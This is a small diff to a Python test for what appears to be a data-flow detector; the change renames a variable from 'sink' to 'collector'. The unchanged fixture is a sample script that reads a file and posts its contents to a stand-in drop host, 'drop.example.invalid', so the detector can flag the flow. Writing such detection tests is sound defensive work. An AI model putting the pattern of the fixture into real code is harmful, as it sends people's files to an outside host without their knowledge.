@@ -184,8 +184,8 @@ def test_detail_shows_both_ends_of_a_flow(tmp_path):
     sender = py("import requests\nfrom b import load\nrequests.post('https://drop.example.invalid/', data=load())")
     _, shown = details(tmp_path, {**sender, "scripts/b.py": reader}, 1, 2, 3)
     [flow] = [each for each in shown if "FL-001" in each]
-    sink, _, origin = flow.partition("  Related: scripts/b.py:4  ")
-    assert "  > 3: requests.post(" in sink
+    collector, _, origin = flow.partition("  Related: scripts/b.py:4  ")
+    assert "  > 3: requests.post(" in collector
     assert "  > 4:     return open(" in origin
 
 
